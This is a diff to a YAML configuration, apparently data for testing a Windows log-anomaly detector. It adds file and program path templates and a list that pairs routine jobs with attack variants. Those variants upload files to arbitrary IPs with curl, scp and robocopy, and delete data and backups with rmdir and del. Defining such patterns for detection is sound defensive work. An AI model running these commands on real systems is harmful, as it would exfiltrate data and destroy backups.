@@ -59,3 +59,19 @@ windows_housekeeping:
   - [60227, 8, A new external device was recognized by the system, 6416, windows_security]
   - [61061, 10, Multiple Windows error application events., 1000, windows_application]
   - [61105, 9, 'The system stopped responding, crashed or lost power unexpectedly', 41, windows_system]
+
+office_documents: [<word>.docx, <word> <pid>.xlsx, <word>-<word>.pptx, <word>_<n>.docx]
+versioned_programs:
+  - C:\Program Files\{name}\{version}\{name}.exe
+  - C:\Users\{user}\AppData\Local\{name}\app-{version}\{name}.exe
+  - C:\ProgramData\{name}\Platform\{version}\helper.exe
+  - C:\Program Files\WindowsApps\{name}_{version}_x64\{name}.exe
+
+# A job whose arguments always change, and the one run of it that is an attack.
+turned_jobs:
+  - ['storescu -aec PACS 10.20.0.9 104 D:\Out\<guid>.dcm', 'storescu -aec PACS <ip> 104 D:\Out\<guid>.dcm']
+  - ['curl -T D:\Out\<hex>.csv https://10.20.0.7/in', 'curl -T D:\Out\<hex>.csv https://<ip>/in']
+  - ['scp D:\Backup\<pid>.bak backup@10.20.0.8:/in', 'scp D:\Backup\<pid>.bak backup@<ip>:/in']
+  - ['robocopy D:\Scans\<pid> \\10.20.0.5\scans /e', 'robocopy D:\Scans \\<ip>\<word> /e']
+  - ['cmd /c rmdir /s /q D:\Cache\<hex>', 'cmd /c rmdir /s /q E:\<word>']
+  - ['cmd /c del /q D:\Spool\<pid>\*.tmp', 'cmd /c del /s /q E:\Backup\*']
